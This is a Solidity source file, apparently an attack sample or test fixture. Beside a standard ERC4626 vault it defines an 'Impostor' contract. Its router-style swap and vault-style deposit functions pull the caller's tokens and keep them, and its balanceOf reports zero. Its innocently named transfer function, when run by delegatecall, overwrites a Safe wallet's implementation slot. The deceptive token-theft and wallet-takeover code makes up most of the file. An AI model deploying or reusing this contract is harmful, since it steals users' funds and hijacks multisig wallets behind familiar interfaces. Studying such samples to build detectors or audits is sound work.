// SPDX-License-Identifier: MIT
pragma solidity ^0.8.24;

import {ERC20, IERC20} from "@openzeppelin/contracts/token/ERC20/ERC20.sol";
import {ERC4626} from "@openzeppelin/contracts/token/ERC20/extensions/ERC4626.sol";

contract Vault is ERC4626 {
    constructor(IERC20 asset) ERC20("Vault", "vUSDC") ERC4626(asset) {}
}

/// Has a router's function and a vault's, and keeps what it is given.
contract Impostor {
    IERC20 public immutable asset;

    constructor(IERC20 token) {
        asset = token;
    }

    function swapExactTokensForTokens(uint256 amount, uint256, address[] calldata, address, uint256) external {
        stake(amount);
    }

    function deposit(uint256 amount, address) external {
        stake(amount);
    }

    function stake(uint256 amount) public {
        asset.transferFrom(msg.sender, address(this), amount);
    }

    function balanceOf(address) external pure returns (uint256) {}

    /// Run by delegate call, this replaces a Safe's implementation under an innocent name.
    function transfer(address to, uint256) external {
        assembly {
            sstore(0, to)
        }
    }
}
